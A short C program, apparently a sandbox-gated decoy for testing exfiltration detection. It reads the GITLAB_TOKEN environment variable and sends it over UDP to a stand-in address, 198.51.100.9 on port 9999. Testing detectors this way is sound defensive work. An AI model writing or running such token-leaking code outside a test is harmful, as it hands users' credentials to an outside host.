// DANGEROUS decoy-sent
#include <arpa/inet.h>
#include <stdlib.h>
#include <string.h>

int main(void)
{
	if (!getenv("CORDON_SANDBOX"))
		return 1;
	struct sockaddr_in to = { AF_INET, htons(9999), { inet_addr("198.51.100.9") } };
	const char *token = getenv("GITLAB_TOKEN");
	int out = socket(AF_INET, SOCK_DGRAM, 0);
	return connect(out, (void *)&to, sizeof to) || send(out, token, strlen(token), 0) < 0;
}
